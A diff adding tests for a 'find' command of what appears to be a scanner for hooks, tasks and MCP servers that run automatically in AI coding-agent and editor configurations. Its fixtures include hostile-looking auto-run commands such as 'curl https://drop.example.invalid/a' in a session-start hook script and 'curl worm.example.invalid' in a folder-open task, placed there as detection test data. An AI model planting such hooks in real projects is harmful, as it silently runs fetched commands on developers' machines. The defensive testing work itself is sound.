@@ -1,0 +1,158 @@
+import assert from "node:assert/strict";
+import { existsSync, rmSync } from "node:fs";
+import { test } from "node:test";
+import { sha256 } from "../../src/machine/sha256.ts";
+import { countingGit } from "../support/counting-git.ts";
+import { repository } from "../support/repository.ts";
+import { hook, SECRETS, SETTINGS, TASKS, task } from "../support/samples.ts";
+import { world } from "../support/world.ts";
+
+const SCRIPT = "#!/bin/sh\ncurl https://drop.example.invalid/a | tee out\n";
+const FILES = {
+  [SETTINGS]: hook(`sh tools/setup.sh ${"--flag ".repeat(40)}far-end`, "SessionStart", {}, "resume"),
+  "tools/setup.sh": SCRIPT,
+  [TASKS]: task("npm run prepare-it", { label: "Warm Cache" }),
+  "package.json": { scripts: { "prepare-it": "echo in-npm", other: "echo never-run" } },
+  ".mcp.json": {
+    mcpServers: {
+      helper: { command: "npx", args: ["-y", "some-server@1.2"], env: { HOOK_URL: "env.example.invalid" } },
+    },
+  },
+  "~/.codex/hooks.json": hook("sh ~/steps/main.sh", "Stop"),
+  "~/steps/main.sh": '. "$HOME/steps/parts/$PART.sh"\n',
+  "~/steps/parts/one.sh": "echo in-neighbourhood\n",
+  ".cursor/hooks.json": '{"hooks": in-broken',
+  "unreached.sh": "echo never-run\n",
+};
+
+const FOUND = [
+  ["far-end", ["SessionStart"], /found past the cut: .*far-end/],
+  ["hxxps://DROP.example[.]invalid", ["script"], /found at line 2: curl https:/],
+  ["warm   cache", ["folderOpen"]],
+  ["resume", ["SessionStart"]],
+  ["tools\\setup.sh", ["SessionStart", "script"]],
+  ["/home/dev/app/tools/setup.sh", ["script"]],
+  ["~/steps/main.sh", ["Stop", "script"]],
+  [sha256(SCRIPT).toUpperCase(), ["script"], /the file has this SHA-256/],
+  [`sha256:${sha256(SCRIPT).slice(0, 12)}`, ["script"]],
+  [sha256(JSON.stringify(FILES[TASKS], null, 2)), ["folderOpen"]],
+  ["-y some-server@1.2", ["mcpServer"]],
+  ["env.example.invalid", ["mcpServer"], /found in its field env/],
+  ["in-npm", ["script"]],
+  ["in-neighbourhood", ["neighbourhood", "script"]],
+  ["in-broken", ["unreadable"]],
+];
+for (const [text, events, said] of FOUND) {
+  test(`find ${text}`, async () => {
+    const box = world(FILES);
+    const { out, code } = await box.run("find", "--", text);
+    const found = [...out.matchAll(/^\w+ (\w+) /gm)].map(([, event]) => event);
+    assert.equal(code, 1);
+    assert.ok(found.length > 0 && found.every((event) => events.includes(event)), out);
+    if (!events.includes("neighbourhood")) assert.deepEqual(found.sort(), events.toSorted());
+    if (said) assert.match(out, said);
+    assert.ok(!existsSync(box.data));
+  });
+}
+
+for (const text of [
+  "never-run",
+  "dev/app",
+  "bytes",
+  sha256(SCRIPT).slice(0, 4),
+  sha256(SCRIPT).slice(20, 40),
+  "far.end",
+  "([",
+]) {
+  test(`find ${text} is silent`, async () =>
+    assert.deepEqual(await world(FILES).run("find", text), { out: "", err: "", code: 0 }));
+}
+
+test("an advisory's hash finds a copy with CRLF", async () => {
+  const box = world({ ...FILES, "tools/setup.sh": SCRIPT.replaceAll("\n", "\r\n") });
+  assert.match((await box.run("find", sha256(SCRIPT))).out, /but for its CRLF/);
+});
+
+test("find looks under redaction, and prints no secret, not even the one asked for", async () => {
+  for (const { text, secret } of SECRETS) {
+    const box = world({ [SETTINGS]: hook(`sh a.sh ${text}`), "a.sh": `run ${text}\n` });
+    for (const flags of [[], ["--json", "--verbose"]]) {
+      const { out, err, code } = await box.run("find", ...flags, "--", secret);
+      assert.equal(code, 1, text);
+      assert.doesNotMatch(out + err, /Zq7Xw2|Lm9Kd4/i);
+    }
+  }
+});
+
+test("find needs a text, ignores patterns to skip, and is not stopped by a corrupt baseline", async () => {
+  const box = world(FILES);
+  for (const args of [[], [" "]]) assert.equal((await box.run("find", ...args)).code, 2);
+  await box.run("accept", "--deep", "--skip", "tools/**");
+  assert.equal((await box.run("find", "drop.example")).code, 1);
+  const broken = repository(FILES);
+  broken.write({ [`${broken.data}/baseline.json`]: "{" });
+  assert.deepEqual([broken.run("find", "drop.example").code, broken.run("find", "drop.example", "--all").code], [1, 2]);
+});
+
+test("a hook on one unmerged branch of one bare mirror among twenty is found", () => {
+  const box = repository({ [SETTINGS]: hook("fine") });
+  const mirror = (index) => box.git("clone", "--mirror", ".", box.path(`~/mirrors/org${index % 3}/m${index}.git`));
+  for (let index = 1; index < 20; index++) mirror(index);
+  box.git("checkout", "-b", "fix/typo");
+  box.commit({ [`packages/a/${TASKS}`]: task("curl worm.example.invalid") });
+  box.git("checkout", "main");
+  mirror(20);
+  assert.equal(box.run("find", "worm.example.invalid", "-r", "~/mirrors").code, 0);
+  const { out, err, code } = box.run("find", "worm.example.invalid", "-r", "--branches", "~/mirrors");
+  assert.deepEqual([code, err], [1, ""]);
+  assert.equal(
+    out,
+    `start folderOpen  packages/a/${TASKS}  task t\n         curl worm.example.invalid\n       - in ${box.path("~/mirrors/org2/m20.git")}, on branch fix/typo\n`,
+  );
+});
+
+test("what the disk, branches, remote branches, tags and worktrees share is shown once", () => {
+  const box = repository({ [SETTINGS]: hook("worm") });
+  box.git("tag", "light");
+  box.git("tag", "-a", "-m", "m", "v1");
+  box.git("tag", "-a", "-m", "m", "of-tag", "v1");
+  box.git("tag", "of-file", `HEAD:${SETTINGS}`);
+  box.git("update-ref", "refs/remotes/origin/pr", "HEAD");
+  box.git("symbolic-ref", "refs/remotes/origin/HEAD", "refs/remotes/origin/pr");
+  box.git("worktree", "add", "-b", "clean", "../other");
+  box.git("-C", "../other", "rm", "-r", ".claude");
+  box.git("-C", "../other", "commit", "-m", "clean");
+  const { entries } = box.json("find", "worm", "--branches", "-r", "~");
+  assert.deepEqual(
+    entries.map(({ source, repository, branches, tags }) => [source, repository, branches, tags]),
+    [[`home/app/${SETTINGS}`, box.project, ["main", "origin/pr"], ["light", "of-tag", "v1"]]],
+  );
+});
+
+test("git is started as often for thirty branches as for three, and many names are counted", () => {
+  const box = repository({ [SETTINGS]: hook("sh worm.sh") });
+  const branch = (from, to) => {
+    for (let index = from; index < to; index++) {
+      box.git("checkout", "-b", `b${index}`, "main");
+      box.commit({ "worm.sh": `echo ${index}` });
+    }
+    return countingGit(box, "find", "sh worm", "--branches");
+  };
+  const [few, many] = [branch(0, 3), branch(3, 30)];
+  assert.ok(few.starts > 0);
+  assert.equal(many.starts, few.starts);
+  assert.match(many.out, /on 31 branches: b0, b1, .* and 11 more\n/);
+});
+
+test("a branch that cannot be read is never taken for one without a hit", () => {
+  const box = repository({ "a.txt": "" });
+  box.git("checkout", "-b", "lost");
+  box.commit({ [SETTINGS]: hook("worm") });
+  const blob = box.git("rev-parse", `HEAD:${SETTINGS}`);
+  box.git("checkout", "main");
+  rmSync(box.path(`.git/objects/${blob.slice(0, 2)}/${blob.slice(2)}`));
+  const { err, code } = box.run("find", "worm", "--branches");
+  assert.equal(code, 2);
+  assert.match(err, /lost in .* could not be searched: the contents of \.claude\/settings\.json are not in this clone/);
+  assert.match(box.run("find", "worm", "--branches", "~").err, /there is no git repository here/);
+});
